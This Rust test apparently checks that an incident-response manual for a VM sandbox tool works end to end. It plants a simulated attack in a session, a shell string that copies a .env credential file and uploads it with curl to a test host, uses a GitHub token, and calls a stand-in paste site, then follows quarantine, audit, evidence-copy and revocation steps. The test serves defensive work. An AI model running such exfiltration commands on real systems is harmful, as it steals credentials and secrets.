//! The manual's page for a person on call, followed from top to bottom.

use serde_json::json;

use crate::testbed;

const PAGE: &str = include_str!("../../docs/incidents.md");

#[test]
#[ignore = "`make test-slow-vms` runs it"]
fn the_page_on_incidents_leads_from_something_odd_to_contained_and_explained() {
    let bed = testbed();
    bed.start_origins();
    let follow = |command: &str| {
        assert!(PAGE.contains(command), "the page lacks {command}");
        bed.run(command).ok()
    };
    let says = |command: &str, words: &[&str]| {
        let printed = follow(command);
        assert!(words.iter().all(|word| printed.contains(word)), "{command}: {printed}");
    };
    bed.run("echo value | paddock secret set github --to api.origin.test").ok();
    bed.create_session("web", "--allow www.origin.test --secret github");
    let odd = r#"echo KEY=1 >.env; cat .env >/dev/shm/loot; curl -sT /dev/shm/loot www.origin.test/files/loot
        curl -s -H "Authorization: $GITHUB_TOKEN" https://api.origin.test/r/info/refs?service=git-upload-pack
        curl -s a.paste.example; true"#;
    bed.ssh("web", odd).ok();
    bed.event("web", json!({"argv": ["curl", "-s", "a.paste.example"]}));

    follow("paddock quarantine add web --reason 'it read the deploy key'");
    follow("paddock block add '*.paste.example' --reason 'data left by this site'");
    bed.ssh("web", "true").fails_with(&["quarantine"]);
    says(
        "paddock audit web --summary",
        &["www.origin.test:80", "github", "CREDENTIAL FILE READ, THE GUEST SAYS  "],
    );
    says("paddock audit web --tree", &["cat .env"]);
    says("paddock audit web --kind file --path '*.env'", &["read /workspace/.env", "/usr/bin/cat"]);
    says("paddock denials web", &["a.paste.example"]);
    says("paddock audit web --source server", &["quarantine.add", "login.refused"]);
    says("paddock audit --to '*.paste.example' --summary", &["web"]);
    says("paddock audit --secret github --since 7d --summary", &["web"]);
    says("paddock secret show github", &["web"]);

    follow("paddock quarantine copy web web-evidence");
    // Only the VM's memory has this file.
    assert_eq!(bed.ssh("web-evidence", "cat /dev/shm/loot").ok(), "KEY=1");
    assert_ne!(bed.ssh("web-evidence", "curl -sf www.origin.test").status, 0);
    follow("paddock audit web --export web.audit");

    follow("paddock secret revoke web github");
    follow("paddock quarantine rm web");
    follow("paddock rm web-evidence");
    assert_eq!(bed.ssh("web", "cat /dev/shm/loot").ok(), "KEY=1");
    bed.run("paddock block rm '*.paste.example'").ok();
}
